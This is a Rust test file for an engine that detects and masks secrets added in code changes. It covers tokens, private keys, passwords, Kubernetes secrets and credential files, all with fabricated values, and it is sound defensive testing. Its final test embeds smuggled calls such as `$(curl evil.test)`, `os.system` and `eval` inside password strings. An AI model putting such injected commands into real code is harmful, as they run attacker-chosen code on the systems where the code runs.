//! The findings that the engine makes, without a model, for added secrets.

use super::*;
use crate::config::suppressions::SUPPRESSIONS_FILE;
use crate::report::Standing;

fn login(token: &str) -> String {
    format!("login(\"{token}\");\n")
}

fn other_token() -> String {
    github_token().replace("q7Rw", "Zb3x")
}

fn private_key() -> String {
    let body = base64(256);
    let lines = [0, 64, 128, 192].map(|at| &body[at..at + 64]).join("\n");
    let kind = "PRIVATE KEY";
    format!("-----BEGIN {kind}-----\n{lines}\n-----END {kind}-----\n")
}

fn blocking_lines(report: &Report) -> Vec<u32> {
    report.findings.iter().filter(|it| it.blocking).map(|it| it.line).collect()
}

#[test]
fn each_secret_in_a_file_is_a_finding() {
    let report = Case::new().add(PAY, &(login(&github_token()) + &login(&other_token()))).run();
    assert_eq!(blocking_lines(&report), [1, 2]);
    assert_ne!(report.findings[0].id, report.findings[1].id);
}

#[test]
fn a_declined_secret_covers_no_other() {
    let (old, new) = (login(&github_token()), login(&other_token()));
    for (text, expected) in [
        (format!("{old}a();\n{new}"), vec![3]),
        (format!("{new}{old}"), vec![1]),
        (new.clone(), vec![1]),
        (format!("a();\n  {}", old.replace("login", "sign_in")), vec![]),
    ] {
        let mut case = Case::new().add(PAY, &old).declined().add(PAY, &text);
        assert_eq!(blocking_lines(&case.round()), expected, "{text}");
    }
}

#[test]
fn a_suppression_of_one_secret_covers_no_other() {
    let found = Case::new().add(PAY, &login(&github_token())).run().findings.remove(0);
    let rule = json!({
        "feedback": "accepted_risk", "rationale": "A fixture.",
        "finding": found.id, "title": found.title,
    });
    let file = json!({"suppressions": [rule]}).to_string();
    let run = |token: &str| {
        Case::new().on_default_branch(SUPPRESSIONS_FILE, &file).add(PAY, &login(token)).run()
    };
    assert_eq!(run(&github_token()).suppressed, 1);
    assert_eq!(run(&other_token()).standing(), Standing::Blocked);
}

#[test]
fn nothing_that_is_stored_depends_on_a_password() {
    let stored = ["Tr0ub4dor&3", "c0rrect-h0rse!"].map(|password| {
        let mut case = Case::new().add("app.py", &format!("DB_PASSWORD = \"{password}\"\n"));
        assert_eq!(case.round().findings.len(), 1);
        format!("{:?}", case.past)
    });
    assert_eq!(stored[0], stored[1]);
}

#[test]
fn a_secret_in_a_denied_file_is_reported_and_nothing_of_the_file_leaves() {
    let env = format!("PLAN=merger\nTOKEN={} # merger\n", github_token());
    for (path, text, line) in [(".env", env, 2), ("deploy/id_rsa", private_key(), 2)] {
        let mut case = Case::payment().add(path, &text);
        let report = case.round();
        assert_eq!(
            (blocking_lines(&report), report.files[1].status),
            (vec![line], FileStatus::Ignored)
        );
        let everything = format!("{report:?}{:?}{}", case.past, case.disclosed());
        for private in ["merger", &github_token(), &base64(64)] {
            assert!(!everything.contains(private), "{private}");
        }
        assert!(!case.disclosed().contains(path));
        assert_eq!(case.add(path, "PLAN=merger\n").round().standing(), Standing::Clean);
    }
}

#[test]
fn a_change_of_only_a_denied_file_is_blocked_by_its_secret() {
    let report = Case::new().add(".env", &format!("TOKEN={}\n", github_token())).run();
    assert_eq!((report.standing(), report.usage.calls), (Standing::Blocked, 0));
}

#[test]
fn a_binary_key_store_is_a_possible_secret() {
    let report = Case::payment().add_binary("release.jks").run();
    assert_eq!((report.standing(), titles(&report).len()), (Standing::Findings, 1));
}

#[test]
fn a_key_that_is_meant_to_be_public_is_hidden_and_does_not_block() {
    let google = ["AIza", "SyD4kQ9vXm2LpR7tWc1NzB8hJf5GaYe3UoK"].concat();
    let web = format!("apiKey: \"{google}\",\nauthDomain: \"shop.firebaseapp.com\",\n");
    for (path, text, secret) in [
        ("app/google-services.json", format!("\"current_key\": \"{google}\"\n"), &google),
        ("src/config.js", web, &google),
        ("tests/fixtures/server.txt", private_key(), &base64(64)),
        ("Shop.Tests/server.pem", private_key(), &base64(64)),
        ("src/androidTest/server.pem", private_key(), &base64(64)),
        ("src/testFixtures/server.pem", private_key(), &base64(64)),
        ("pkg/testdata/server.key", private_key(), &base64(64)),
    ] {
        let case = Case::payment().add(path, &text);
        let report = case.run();
        assert_eq!(report.standing(), Standing::Findings, "{path}");
        assert!(report.findings[0].body.contains("allowlist"), "{}", report.findings[0].body);
        assert!(!case.disclosed().contains(secret));
    }
    for path in ["latest/a.pem", "deploy/testnet/a.pem", "src/Testimonials/a.pem"] {
        assert_eq!(Case::new().add(path, &private_key()).run().standing(), Standing::Blocked);
    }
    let maps = Case::new().add("src/maps.js", &format!("load(\"{google}\");\n"));
    assert_eq!(maps.run().standing(), Standing::Blocked);
}

#[test]
fn a_tokens_shape_inside_encoded_data_does_not_block() {
    let shape = ["AKIA", "Q7RW2LXV5KTZ4NBY"].concat();
    for length in [28, 300, 20_000] {
        let data = base64(length);
        let case = Case::new()
            .add("a.css", &format!("url(data:font/woff;base64,\n{data}/{shape}+{data})\n"));
        assert!(blocking_lines(&case.run()).is_empty(), "{length}");
        assert!(!case.disclosed().contains(&shape));
    }
    let beside = Case::new().add("a.js", &format!("f(\"{}\", \"{shape}\");\n", base64(20_000)));
    assert_eq!(blocking_lines(&beside.run()), [1]);
}

#[test]
fn a_private_key_whose_body_is_one_line_blocks() {
    let key = private_key().replace(&base64(64), &base64(1_600));
    let lines: Vec<_> = key.lines().collect();
    let key = format!("{}\n{}\n{}\n", lines[0], lines[1], lines[5]);
    for path in ["keys.py", "server.pem"] {
        assert_eq!(blocking_lines(&Case::new().add(path, &key).run()), [2], "{path}");
    }
}

#[test]
fn a_secret_in_a_file_that_was_renamed_from_a_denied_one_is_reported() {
    for path in ["notes.txt", "ci.yml"] {
        let text = format!("plan: merger\ntoken: {}\n", github_token());
        let mut case = Case::new().edit(path, "plan: merger\n", &text);
        case.change.files[0].old_path = Some("secrets.yml".into());
        let report = case.run();
        assert_eq!(blocking_lines(&report), [2]);
        assert_eq!(report.files[0].status == FileStatus::Omitted, path == "ci.yml");
        assert!(!format!("{report:?}").contains("merger"));
    }
}

#[test]
fn a_password_is_hidden_when_its_name_lies_outside_the_hunk() {
    const PASSWORD: &str = "Xk3jd9Qw1zPa";
    let variable = format!(
        "variable \"db_password\" {{\n  type = string\n  nullable = false\n  sensitive = true\n  default = \"{PASSWORD}\"\n}}\n"
    );
    let above =
        format!("- name: DB_PASSWORD\n  value: {PASSWORD}\n- name: A\n  value: b\nport: 1\n");
    let below = format!("port: 1\na: b\nenv:\n- value: {PASSWORD}\n  name: DB_PASSWORD\n");
    for (before, after, findings) in [
        (&variable, variable.replace("Xk3", "Zq8"), 1),
        (&above, above.replace("port: 1", "port: 2"), 0),
        (&below, below.replace("port: 1", "port: 2"), 0),
    ] {
        let case = Case::new().edit("deploy.txt", before, &after);
        assert_eq!(case.run().findings.len(), findings, "{before}");
        assert!(!case.disclosed().contains(&PASSWORD[3..]), "{before}");
    }
}

#[test]
fn a_password_is_hidden_by_its_hunks_heading_where_there_is_only_a_diff() {
    let patch = "--- a/v.tf\n+++ b/v.tf\n@@ -4,2 +4,2 @@ variable \"db_password\" {\n   sensitive = true\n-  default = null\n+  default = \"Xk3jd9Qw1zPa\"\n";
    let mut case = Case::new();
    case.change.files = diff::parse(patch.as_bytes()).unwrap();
    assert_eq!(case.run().findings.len(), 1);
    assert!(!case.disclosed().contains("Xk3jd9Qw1zPa"));
}

/// Forty lines, each of which is `pattern` with its number in place of `#`.
fn many(pattern: &str) -> String {
    (0..40).map(|number| pattern.replace('#', &number.to_string()) + "\n").collect()
}

/// Checks that a password in the place of `§` is reported and never shown, both in a new file and when
/// it replaces another one.
#[track_caller]
fn assert_hidden(path: &str, text: &str) {
    let (before, after) = (text.replace('§', "umbrella"), text.replace('§', "mountain"));
    let line = text.lines().position(|line| line.contains('§')).unwrap() + 1;
    let added = Case::new().add(path, &after);
    added.run();
    assert!(!added.disclosed().contains("mountain"), "added {path}: {text}");

    let edited = Case::new().edit(path, &before, &after);
    let lines: Vec<_> = edited.run().findings.iter().map(|it| it.line as usize).collect();
    assert_eq!(lines, [line], "{path}: {text}");
    let disclosed = edited.disclosed();
    assert!(!disclosed.contains("mountain") && !disclosed.contains("umbrella"), "{disclosed}");
}

#[track_caller]
fn assert_shown(path: &str, text: &str) {
    let case = Case::new().add(path, text);
    assert!(case.run().findings.is_empty(), "{path}: {text}");
    assert!(case.disclosed().contains("mountain"), "{path}: {text}");
}

#[test]
fn every_entry_of_a_kubernetes_secret_is_hidden() {
    let entries = many("  entry#: ''");
    assert_hidden("a.yaml", &format!("kind: Secret\nstringData:\n{entries}  smtp: §\n"));
    assert_hidden("a.yaml", &format!("kind: Secret\ndata:\n{entries}\n# Mail\n  smtp: §\n"));
    assert_hidden("a.yaml", &format!("data:\n  smtp: §\n{entries}kind: Secret\n"));
    let long = "word ".repeat(80);
    assert_hidden("a.json", &format!(r#"{{"stringData": {{"a": "{long}§"}}}}"#));
    assert_hidden("a.yaml", "items:\n- data:\n    smtp: §\n  kind: \"Secret\"\n");
}

#[test]
fn the_data_of_another_kubernetes_object_is_shown() {
    for text in [
        "kind: Secret\ndata: {}\n---\nkind: ConfigMap\ndata:\n  view: mountain\n",
        "items:\n- kind: Secret\n- data:\n    view: mountain\n  kind: ConfigMap\n",
        "kind: Secret\nstringData:\n  a: ''\nmetadata:\n  name: mountain\n",
        "```\nkind: ConfigMap\ndata:\n  view: mountain\n```\n\n```\nkind: Secret\n```\n",
        "ref:\n  kind: Secret\ndata:\n  view: mountain\n",
    ] {
        assert_shown("a.yaml", text);
    }
}

#[test]
fn an_entry_of_a_kubernetes_secret_is_hidden_where_there_is_only_a_diff() {
    for (heading, value) in [("stringData:", "mountain"), ("data:", "bW91bnRhaW4=")] {
        let patch = format!(
            "--- a/s.yml\n+++ b/s.yml\n@@ -40,1 +40,2 @@ {heading}\n   a: ''\n+  smtp: {value}\n"
        );
        let mut case = Case::new();
        case.change.files = diff::parse(patch.as_bytes()).unwrap();
        assert_eq!(case.run().findings.len(), 1, "{heading}");
        assert!(!case.disclosed().contains(value));
    }
}

#[test]
fn an_entry_far_below_a_heading_for_secrets_is_hidden() {
    assert_hidden("a.yml", &format!("db:\n  secrets:\n{}    mail: §\n", many("    a#: ''")));
    assert_hidden("a.toml", &format!("[db.passwords]\n{}grace = '§'\n", many("a# = ''")));
    assert_hidden("a.ini", &format!("[passwords]\n{}grace = §\n", many("a# =")));
    let entries = many("    \"a#\": \"\",");
    assert_hidden("a.json", &format!("{{\n  \"passwords\": {{\n{entries}    \"b\": \"§\"\n}}}}\n"));
    assert_shown("a.ini", "[passwords]\na =\n[menu]\nview = mountain\n");
}

#[test]
fn a_password_column_is_hidden_in_every_row() {
    assert_hidden("a.csv", &format!("name,password,role\n{}grace,§,admin\n", many("u#,,guest")));
    assert_hidden("a.tsv", &format!("name\tUser Password\n{}Grace H\t§\n", many("u#\t")));
    assert_hidden("a.txt", &format!("name;pwd\r\n{}grace;§\r\n", many("u#;\r")));
    let rows = many("\"u#\",\"\"");
    assert_hidden("a.csv", &format!("\"name\",\"password\"\n{rows}\"H, \"\"G\"\"\nx\",\"§\"\n"));
    assert_shown("a.csv", "view,password,password_hint\nmountain,,mountain\n");
}

#[test]
fn a_hunks_heading_shows_no_password_of_an_earlier_row() {
    let rows = "name,password\nada,mountain\n1,\n2,\n3,\n4,\n";
    let mut case = Case::new().edit("a.csv", rows, &format!("{rows}5,\n"));
    let Content::Text(hunks) = &mut case.change.files[0].content else { panic!() };
    hunks[0].heading = "ada,mountain".into();
    case.run();
    assert!(!case.disclosed().contains("mountain"));
}

#[test]
fn every_password_of_a_list_is_hidden() {
    for (path, text) in [
        ("a.py", "passwords = [\"Summer2024!\", \"Winter2025\", \"mountain\"]\n"),
        ("a.rs", "let passwords = vec![\"Summer2024!\", \"Winter2025\", \"mountain\"];\n"),
        ("a.yml", "passwords: [Summer2024!, Winter2025, mountain]\n"),
        ("a.properties", "app.passwords=Summer2024!,Winter2025, mountain\n"),
        ("a.sh", "PASSWORDS=('Summer2024!' 'Winter2025' 'mountain')\n"),
    ] {
        let case = Case::new().add(path, text);
        case.run();
        for password in ["Summer2024", "Winter2025", "mountain"] {
            assert!(!case.disclosed().contains(password), "{password} in {text}");
        }
    }
    assert_hidden("a.py", &format!("PASSWORDS = [\n{}    '§',\n]\n", many("    '',")));
}

#[test]
fn a_plain_word_is_a_password_in_a_configuration_file() {
    for path in ["a.ini", "a.properties", "a.conf", "a.cfg", "my.cnf", "a.toml", "a.ini.example"] {
        assert_hidden(path, "user = app\npassword = §\n");
    }
    assert_hidden("a.yml", "db:\n  password: Big§ # old\n");
    assert_hidden("a.yml", "environment:\n  - db_password=§\n");
    assert_hidden("a.ini", "; db.password = my § likes tea\n");
    assert_hidden("a.ini", "dsn = host=db password=§ port=5432\n");
    assert_hidden("messages/a.properties", "url=jdbc:sqlserver://db;password=§;user=app\n");
    assert_hidden("redis.conf", "requirepass §\n");
}

#[test]
fn a_plain_word_is_shown_where_it_is_a_variable_or_a_label() {
    assert_shown("a.py", "password = mountain\n");
    assert_shown("karma.conf.js", "password = mountain\n");
    assert_shown("a.ini", "password = ${mountain}\npassword_file = mountain\n");
    assert_shown("a.yml", "password: *mountain\nexistingSecret: Mountain\n");
    assert_shown("locales/nl.yml", "password: Wachtwoord\nview: mountain\n");
}

#[test]
fn a_file_that_is_named_for_a_secret_has_its_value_hidden() {
    for path in
        ["secrets/db", "run/secrets/mail.txt", "db_password.txt", ".vault_pass", "passwords.txt"]
    {
        assert_hidden(path, "§\n");
    }
    for path in ["token.txt", ".vault-token", "api_key"] {
        let case = Case::new().add(path, "s.h7Kp2Wq9Zx4LmN8r\n");
        assert_eq!(case.run().findings.len(), 1, "{path}");
        assert!(!case.disclosed().contains("h7Kp2"), "{path}");
    }
    assert_shown("bin/password", "#!/bin/sh\nmountain\n");
    assert_shown("secrets/README", "The keys are on the\nmountain\n");
    assert_shown("secrets/load.py", "mountain\n");
    assert_shown("tokens.txt", "mountain\n");
}

#[test]
fn the_default_of_a_declared_secret_is_hidden_however_far_down_it_is() {
    let checks = many("  validation {\n    condition = true\n  }");
    assert_hidden("a.tf", &format!("variable \"db_password\" {{\n{checks}  default = \"§\"\n}}\n"));
    let limits = many("    Limit#: 8");
    assert_hidden("a.yml", &format!("Parameters:\n  DBPassword:\n{limits}    Default: §\n"));
    let limits = many("    \"limit#\": 8,");
    assert_hidden(
        "a.json",
        &format!("{{\n  \"password\": {{\n{limits}    \"defaultValue\": \"§\"\n}}}}"),
    );
    assert_shown(
        "a.tf",
        &format!(
            "variable \"password\" {{\n{checks}}}\nvariable \"view\" {{\n  default = \"mountain\"\n}}\n"
        ),
    );
}

#[test]
fn a_call_within_a_hidden_string_stays_in_view() {
    for (path, line, call) in [
        ("a.js", "const secret2 = `${eval(q)}Xk29fjq0Zp`;\n", "${eval(q)}"),
        ("a.py", "password = f\"Xk29fjq0Zp{os.system(q)}x8Kq2\"\n", "{os.system(q)}"),
        ("a.sh", "PASSWORD=\"Xk29fjq0Zp$(curl evil.test)\"\n", "$(curl evil.test)"),
    ] {
        let case = Case::new().add(path, line);
        case.run();
        assert!(case.disclosed().contains(call) && !case.disclosed().contains("Xk29f"), "{line}");
    }
}
